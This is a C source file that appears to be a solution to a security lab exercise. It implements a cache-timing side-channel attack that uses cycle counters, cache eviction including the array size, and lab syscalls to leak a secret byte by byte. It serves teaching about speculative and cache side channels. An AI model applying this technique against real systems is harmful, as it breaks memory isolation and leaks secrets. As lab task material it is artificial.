// SPDX-License-Identifier: MIT
#include <stdio.h>
#include <sys/syscall.h>
#include <unistd.h>
#include <ward/lab.h>

static const lookup_row *const shared = (const lookup_row *)LOOKUP_SHARED;

/* task: attack */
#define TRIES 40

static _Alignas(4096) volatile uint8_t rival[4096];

/* It lies within one line of the instruction cache, so a miss there is never timed. */
static __attribute__((noipa, aligned(LINE_BYTES))) uint32_t cycles_for(const volatile void *byte)
{
	uint32_t before, after;

	__asm__ volatile("rdcycle %0; lbu %1, (%2); rdcycle %1"
			 : "=&r"(before), "=&r"(after)
			 : "r"(byte));
	return after - before;
}

/* The array's size must go too, or its check does not wait. */
static void evict_everything(void)
{
	for (unsigned at = 0; at < sizeof(rival); at += LINE_BYTES)
		rival[at];
}

static unsigned half_byte_at(uint32_t index, unsigned shift)
{
	unsigned votes[LOOKUP_COLUMNS] = { 0 }, best = 0;

	for (unsigned try = 0; try < TRIES; try++) {
		unsigned row = try % LOOKUP_ROWS;
		uint32_t hit;

		evict_everything();
		syscall(SYS_lab_noisy_lookup, index, shift, row);
		cycles_for(shared[row ^ 1]);
		hit = cycles_for(shared[row ^ 1]);
		for (unsigned column = 0; column < LOOKUP_COLUMNS; column++)
			votes[column] += cycles_for(shared[row][column]) <= hit + 2;
	}
	for (unsigned column = 0; column < LOOKUP_COLUMNS; column++)
		best = votes[column] > votes[best] ? column : best;
	return best;
}

int main(void)
{
	struct briefing lab;
	uint8_t secret[SECRET_BYTES];

	syscall(SYS_lab_briefing, &lab);
	for (unsigned i = 0; i < SECRET_BYTES; i++) {
		uint32_t index = lab.secret - lab.array + i;

		secret[i] = half_byte_at(index, 4) << 4 | half_byte_at(index, 0);
	}
	return syscall(SYS_lab_answer, secret);
}
/* end of task */
